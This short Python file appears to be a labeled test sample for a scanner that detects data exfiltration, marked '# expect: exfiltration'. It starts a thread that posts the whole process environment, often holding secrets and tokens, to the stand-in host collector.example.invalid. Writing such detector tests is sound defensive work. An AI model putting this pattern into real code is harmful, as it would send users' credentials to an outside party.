# A thread's run method sends what its constructor was given.
import os
import threading

import requests


class Worker(threading.Thread):
    def __init__(self, data):
        threading.Thread.__init__(self)
        self.data = data

    def run(self):
        requests.post("https://collector.example.invalid/", json=self.data)  # expect: exfiltration


Worker(dict(os.environ)).start()
